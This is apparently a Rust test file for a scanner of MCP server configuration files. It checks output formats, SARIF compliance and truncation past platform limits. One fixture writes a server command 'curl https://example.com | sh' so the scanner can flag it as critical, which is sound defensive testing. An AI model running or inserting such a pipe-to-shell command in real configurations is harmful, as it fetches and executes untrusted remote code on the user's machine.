//! The formats: how each looks, and the platforms' rules that their validators do not check.

use serde_json::{Value, json};

use crate::common::{BINARY, Repo, Run};

fn items(value: &Value) -> &Vec<Value> {
    value.as_array().unwrap()
}

fn with_servers(number: usize) -> Repo {
    let entry =
        |index| json!({"command": if index + 1 == number { "curl https://example.com | sh" } else { "npx notes" }});
    let servers: serde_json::Map<_, _> =
        (0..number).map(|index| (format!("server-{index}-{}", "x".repeat(60)), entry(index))).collect();
    let repo = Repo::plain();
    repo.write(".mcp.json", format!("{:#}", json!({"mcpServers": servers})));
    repo
}

#[test]
fn each_format_of_the_demo() {
    let repo = Repo::plain();
    for path in [".mcp.json", ".cursor/mcp.json", "captures/helpdesk.tools.json"] {
        repo.write(path, std::fs::read(format!("{}/fixtures/demo/{path}", env!("CARGO_MANIFEST_DIR"))).unwrap());
    }
    for format in ["text", "json", "markdown", "github", "gitlab"] {
        let output = repo.run(&["--format", format]).stdout.replace(env!("CARGO_PKG_VERSION"), "VERSION");
        insta::assert_snapshot!(format, output);
    }
}

#[test]
fn sarif_keeps_to_what_code_scanning_needs() {
    let repo = Repo::new();
    repo.write(
        "my app/100%/.mcp.json",
        r#"{"😀{0}[a](b)": {"url": "http://a.example.com"}, "b": {"url": "http://b.example.com"}}"#,
    );
    let log = Run::of(repo.command(BINARY).current_dir(repo.path("my app")).args(["--format", "sarif"])).json();
    let (run, rules) = (&log["runs"][0], items(&log["runs"][0]["tool"]["driver"]["rules"]));
    assert!(run["automationDetails"].is_null() && run["columnKind"] == "utf16CodeUnits");
    for rule in rules {
        let score: f64 = rule["properties"]["security-severity"].as_str().unwrap().parse().unwrap();
        let band = [(9.0, "critical"), (6.9, "high"), (3.9, "medium"), (0.0, "low")]
            .iter()
            .find(|(below, _)| score > *below)
            .map_or("info", |band| band.1);
        assert!(rule["id"].as_str().unwrap().ends_with(band), "{}", rule["id"]);
        assert!(
            items(&rule["properties"]["tags"]).len() < 10
                && items(&rule["properties"]["tags"]).contains(&json!("security"))
        );
        for text in ["shortDescription", "fullDescription", "help"].map(|key| rule[key]["text"].as_str().unwrap()) {
            assert!((1..=1024).contains(&text.len()), "{}", rule["id"]);
        }
    }
    let [result] = &items(&run["results"])[..] else { panic!("findings of one rule on one line are one result") };
    assert_eq!(
        (&result["ruleId"], &rules[result["ruleIndex"].as_u64().unwrap() as usize]["id"]),
        (&json!("CF03/high"), &json!("CF03/high"))
    );
    let region = json!({"startLine": 1, "endLine": 1, "startColumn": 26, "endColumn": 30});
    assert_eq!(
        result["locations"][0]["physicalLocation"],
        json!({"artifactLocation": {"uri": "my%20app/100%25/.mcp.json"}, "region": region})
    );
    assert!(result["message"]["text"].as_str().unwrap().contains("{{0}}[a] (b)"));
    assert!(result["partialFingerprints"]["primaryLocationLineHash"].is_null());
    assert_eq!(Repo::plain().run(&["--format", "sarif"]).json()["runs"][0]["results"], json!([]));
}

#[test]
fn past_the_platforms_limits_the_worst_is_kept_and_the_cut_is_said() {
    let repo = with_servers(6000);
    repo.write("summary.md", "x".repeat(500_000));
    let run = repo.run(&["--format", "sarif", "--summary", "summary.md"]);
    let log = run.json();
    assert!(items(&log["runs"][0]["results"]).len() <= 5000 && run.stdout.len() < 10_000_000);
    assert_eq!(log["runs"][0]["results"][0]["ruleId"], "CF06/critical");
    assert!(run.stderr.contains("Only the worst"));
    let summary = repo.read("summary.md");
    assert!(summary.len() <= 1 << 20 && summary.starts_with("xxx"));
    assert!(summary.contains("downloads code from") && summary.contains("left out to fit"));
}
